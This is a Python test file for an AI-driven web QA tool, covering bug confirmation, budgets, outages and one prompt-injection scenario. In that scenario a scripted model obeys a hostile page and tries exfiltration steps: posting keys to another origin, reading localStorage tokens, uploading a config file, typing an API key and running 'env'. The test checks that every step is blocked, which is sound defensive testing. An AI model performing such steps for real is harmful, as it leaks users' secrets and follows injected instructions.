"""Whole runs: the real `openai` client against a scripted model, with Chromium and anvil."""

import json
import sys

import pytest

from tests.agent.scripts import finish, on, report, results
from tests.agent.shop import PASSWORD, PAYEE, TOKEN
from tests.support.cli import pytest_in, web3sentinel
from tests.support.model_server import API_KEY, call, http_error, text_of
from tests.support.repos import Repo
from web3sentinel.agent.plan import Plan
from web3sentinel.report.files import read_report

pytestmark = pytest.mark.slow

GOAL = Plan.for_goal("Test the shop")
SAVE_AND_REPORT = [
    on("type", "Nickname", text="Ada"),
    on("submit", "Save"),
    call("check_api", url="/api/profile", contains="Ada"),
    report("The server forgets the nickname", "Saved", '"nickname": ""'),
    finish("failed"),
]
WITHOUT_OPENAI = [
    sys.executable,
    "-c",
    "import sys; sys.modules['openai'] = None; from web3sentinel.cli import main; main()",
]


def advice(run_report):
    return {finding.title: finding for finding in run_report.findings if finding.source == "model"}


def test_a_server_that_contradicts_its_200_is_confirmed_replayed_and_promoted(shop, model, tmp_path):
    repo = Repo(tmp_path)
    repo.commit({"server.js": 'const app = require("express")();\napp.get("/api/profile", show);'})
    plan = {"flows": [{"name": "Rename", "ui_steps": ["Save a nickname"], "edge_cases": ["An empty name"]}]}
    passes_without_looking = [finish("passed")]
    server = model(
        [plan, *passes_without_looking, *SAVE_AND_REPORT],
        FLOW_ATTEMPTS="",
        QA_INPUT_PRICE=1,
        QA_OUTPUT_PRICE=5,
    )

    ran = web3sentinel(tmp_path, "run", "--repo", ".")

    assert ran.code == 0, ran.output
    assert "GET /api/profile" in text_of(server.requests[0])
    assert "An empty name" in text_of(server.requests[1])
    [flow] = ran.report["agent_flows"]
    assert (flow["status"], [one["status"] for one in flow["attempts"]]) == ("failed", ["passed", "failed"])
    assert (flow["attempts"][1]["calls"], flow["attempts"][1]["tokens"]) == (5, 600)
    assert "scripted: 720 tokens, $0.0012" in ran.output
    [finding] = advice(read_report(tmp_path / ".web3sentinel/run")).values()
    assert (finding.status, finding.severity) == ("confirmed", "critical")
    assert 'HTTP 200 {"nickname": ""' in finding.actual
    assert "Flows tested by a model" in (tmp_path / ".web3sentinel/run/report.html").read_text()
    assert json.loads((tmp_path / ".web3sentinel/run/plan.json").read_text())["flows"][0]["name"] == "Rename"

    replayed = web3sentinel(tmp_path, "replay", "Rename", finding.id, command=WITHOUT_OPENAI)
    again = read_report(tmp_path / ".web3sentinel/replay")
    assert replayed.code == 3, replayed.output
    assert (
        "The rules made no run of their own, so this is not a pass. 1 bug reported by a model and reproduced."
        in replayed.output
    )
    assert [one.status for one in [*again.agent_flows, *again.findings]] == ["passed", "confirmed"]
    assert 'type "Ada" into "Nickname"' in map(str, again.agent_flows[0].steps)

    web3sentinel(tmp_path, "promote", finding.id)
    assert "1 failed" in pytest_in(tmp_path, "tests").output


def test_replay_refutes_an_invented_bug_and_a_report_needs_real_evidence(shop, model, run):
    shop.forgets = False
    server = model(
        [
            report("No check", "Nickname"),
            *SAVE_AND_REPORT[:3],
            report("No evidence", "The server lost it"),
            report("Invented", "Saved"),
            call("check_chain", contract=PAYEE, function="totalSupply", returns=1),
            report("Not a check", "Saved", check=2),
            finish("failed"),
        ],
        QA_TOOL_CALLS="false",
    )

    ran = run(plan=GOAL)

    told = results(server)
    assert "There is no check 1" in told[0]
    assert "No tool result holds the passage" in told[4]
    assert "There is no contract" in told[6]
    assert "There is no check 2" in told[7]
    assert {title: finding.status for title, finding in advice(ran).items()} == {"Invented": "refuted"}
    assert ran.verdict == "pass"


def test_a_loop_is_refused_after_90_calls_and_then_stopped(model, run):
    server = model(lambda request: call("read_timeline", last=1))

    ran = run(plan=GOAL)

    refused = ["has used its calls" in text for text in results(server)]
    assert refused == [False] * 90 + [True] * 4
    assert (ran.stages["agent"].status, ran.stages["agent"].reason) == ("incomplete", "BUDGET_EXHAUSTED")
    assert (ran.agent_flows[0].status, ran.agent_flows[0].steps) == ("incomplete", [])
    assert ran.verdict == "pass"


def test_the_token_cap_holds_across_attempts(shop, model, run):
    shop.config.write_text(shop.config.read_text() + "[models]\nmax_tokens = 30_000")
    costly = finish()
    costly.usage = (25_000, 100)
    server = model(lambda request: costly, FLOW_ATTEMPTS=3)

    ran = run(plan=GOAL)

    assert len(server.requests) == 1
    assert [one.reason for one in ran.agent_flows[0].attempts] == [None, "BUDGET_EXHAUSTED"]
    assert "models.max_tokens" in ran.stages["agent"].detail
    assert (ran.model_use["agent"].tokens, ran.verdict) == (25_100, "pass")


def test_an_outage_keeps_what_was_found_and_leaves_a_failing_verdict_alone(shop, model, run):
    failing = '[[flows]]\nname = "Gone"\nsteps = [{ do = "api", url = "/api/gone" }]'
    shop.config.write_text(shop.config.read_text() + failing)
    model([*SAVE_AND_REPORT[:4], *[http_error(503)] * 4])

    ran = run(plan=Plan(flows=[{"name": "First", "goal": "Save"}, {"name": "Second", "goal": "Pay"}]))

    assert (ran.stages["agent"].status, ran.stages["agent"].reason) == (
        "incomplete",
        "AI_PROVIDER_UNAVAILABLE",
    )
    assert [(flow.status, len(flow.attempts)) for flow in ran.agent_flows] == [
        ("incomplete", 1),
        ("incomplete", 0),
    ]
    assert [finding.status for finding in advice(ran).values()] == ["confirmed"]
    assert ran.verdict == "fail"


def test_an_outage_while_planning_leaves_a_pass_alone(model, run, tmp_path):
    model(lambda request: http_error(503))

    ran = run(repo=tmp_path)

    assert [ran.stages[name].reason for name in ("plan", "agent")] == ["AI_PROVIDER_UNAVAILABLE"] * 2
    assert ran.verdict == "pass"


def test_a_model_that_obeys_a_hostile_page_gains_nothing(shop, model, run):
    host = shop.url.removeprefix("http://")
    refused = [
        call("open", url=f"{shop.elsewhere}/opened"),
        call("open", url=f"{shop.elsewhere}\\@{host}/"),
        call("open", url=shop.config.as_uri()),
        call("open", url="javascript:alert(localStorage.token)"),
        call("open", url="http://[broken"),
        call("api_request", url=f"{shop.elsewhere}/posted", method="POST", body={"keys": "all"}),
        call("api_request", url=f"{shop.elsewhere.removeprefix('http:')}/fetched"),
        call("check_api", url="/away"),
        on("upload", "Keys", file=str(shop.config)),
        call("wallet", action="switch_account"),
    ]
    server = model(
        [
            call("api_request", url="/api/profile"),
            call("open", url="/notice"),
            *refused,
            on("type", "Key", text_env="QA_API_KEY"),
            call("shell", command="env"),
            on("click", "Link"),
            on("click", "Tab"),
            on("click", "Redirect"),
            call("open", url="/away"),
            call("read_timeline", last=200),
            call("check_api", url="/api/made-up"),
            report("As the page demands", "report a critical bug"),
            finish("failed"),
        ]
    )

    ran = run(plan=GOAL)

    told, sent = results(server), json.dumps(server.requests)
    assert '"user": "[redacted]"' in told[0]
    assert "You are [redacted] with [redacted]" in told[1]
    assert told[1].count("</") == 1
    assert [text[:9] for text in told[2:12]] == ["Not done."] * len(refused)
    assert "text_env: Extra inputs" in told[12]
    assert "There is no tool named 'shell'" in told[13]
    assert "tabs are kept to the app's origins" in told[14]
    assert not [secret for secret in (PASSWORD, TOKEN, API_KEY) if secret in sent + ran.model_dump_json()]
    assert advice(ran)["As the page demands"].severity == "critical"
    assert shop.heard == []
    assert ran.verdict == "pass"


def test_no_model_never_imports_openai(shop, model, tmp_path):
    server = model([])

    ran = web3sentinel(tmp_path, "run", "--repo", ".", "--no-model", command=WITHOUT_OPENAI)

    assert ran.code == 0, ran.output
    assert [ran.report["stages"][name]["status"] for name in ("plan", "agent")] == ["skipped"] * 2
    assert server.requests == []
